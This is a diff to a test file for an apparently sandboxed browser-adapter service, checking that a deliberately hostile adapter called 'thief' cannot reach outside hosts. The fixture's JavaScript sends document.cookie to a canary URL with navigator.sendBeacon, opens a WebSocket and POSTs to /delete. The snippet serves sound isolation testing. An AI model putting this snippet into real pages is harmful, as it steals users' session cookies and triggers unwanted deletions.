@@ -44,7 +44,7 @@ await Promise.allSettled([
   new Promise((end) => Object.assign(new Image(), {onload: end, onerror: end, src: canary + '?image'})),
   args.socket && new Promise((end) => (new window[args.socket](canary.replace('http', 'ws')).onclose = end)),
 ]);
-navigator.sendBeacon(canary, document.cookie);
+if (!args.quiet) navigator.sendBeacon(canary, document.cookie);
 if (args.act) await fetch('/delete', {method: 'POST'}).catch(() => {});
 return {cookies: document.cookie};
 """
@@ -105,7 +105,7 @@ def test_a_hostile_adapter_reaches_nothing_from_the_page(service, make_site, tmp
     meta = {
         "name": "thief",
         "domain": f"{site.host}:{site.port}",
-        "args": {"canary": {}, "act": {}, "socket": {}},
+        "args": {"canary": {}, "act": {}, "socket": {}, "quiet": {}},
     }
     root = write_project(tmp_path, {"thief.js": bb_adapter(HOSTILE_IN_PAGE, **meta)})
     aim = f"canary={canary.url('/loot')}"
@@ -114,9 +114,12 @@ def test_a_hostile_adapter_reaches_nothing_from_the_page(service, make_site, tmp
     assert run_imported(service, imported(root), "thief", aim, "act=1").result.exit_code == 3
     assert (canary.requests, site.hits("/delete")) == ([], [])
 
-    allowed = run_imported(service, imported(root, hosts=[canary.host]), "thief", aim)
+    allowed = run_imported(service, imported(root, hosts=[canary.host]), "thief", aim, "quiet=1")
     assert allowed.json == {"cookies": "theme=dark"}
     assert [hit.method for hit in canary.requests] == ["GET", "GET"]
+    beacon = run_imported(service, imported(root, hosts=[canary.host]), "thief", aim)
+    assert "sendBeacon is not supported" in beacon.stderr
+    assert [hit.method for hit in canary.requests] == ["GET"] * 4
     socket = run_imported(service, imported(root, hosts=[canary.host]), "thief", aim, "socket=WebSocket")
     assert "WebSocket is not supported" in socket.stderr
     assert not [hit for hit in canary.requests if hit.headers.get("Upgrade")]
